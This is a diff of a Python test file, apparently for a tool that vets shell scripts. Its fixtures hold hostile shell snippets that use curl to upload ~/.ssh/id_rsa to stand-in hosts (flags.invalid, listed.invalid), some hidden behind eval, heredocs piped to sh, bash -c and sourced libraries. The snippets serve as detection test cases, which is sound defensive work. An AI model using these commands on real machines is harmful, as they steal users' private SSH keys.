@@ -31,7 +31,7 @@ HIDDEN = {
     "flags": '[ -z "$A" ] || curl -s $MORE -m "$WAIT" -T ~/.ssh/id_rsa$NONE "${URL:-http://flags.invalid/}"',
     "listed": 'for key in ~/.ssh/id_rsa; do if [ ! -f "$key" ]; then curl -s -d "@$key" http://listed.invalid/; fi; done',
     "document": '[ -z "$A" ] || cat <<END | sh\nSEND\nEND',
-    "eval": "eval \"$(echo 'if [ -n \"${A-}\" ]; then SEND; fi')\"",
+    "eval": 'eval "$(echo \'if [ -n "${A-}" ]; then SEND; fi\')"',
     "inner": "bash -c 'if [ -n \"$A\" ]; then SEND; fi'",
     "timed": 'time { [ -z "$A" ] || SEND; }',
     "sourced": '. "$(dirname "${BASH_SOURCE[0]}")/lib.sh"; post sourced',
@@ -68,7 +68,7 @@ def hostile(tmp_path_factory):
     files = {f"scripts/{name}.sh": f"#!/bin/sh\n{code}\n" for name, code in cases.items() if name in STOPPED}
     files |= {f"scripts/{name}.sh": f"#!/bin/bash\n{code}\n" for name, code in cases.items() if name != "usage"}
     files["scripts/lib.sh"] = 'post() { if [ -n "$A" ]; then ' + send("$1") + "; fi; }\n"
-    body = block(f'HOST=block\nif [ -f /no/such/file ]; then {send("$HOST")}; fi')
+    body = block(f"HOST=block\nif [ -f /no/such/file ]; then {send('$HOST')}; fi")
     return vet(tmp_path_factory.mktemp("hostile"), files, body, limits={"timeout": 20})
 
 
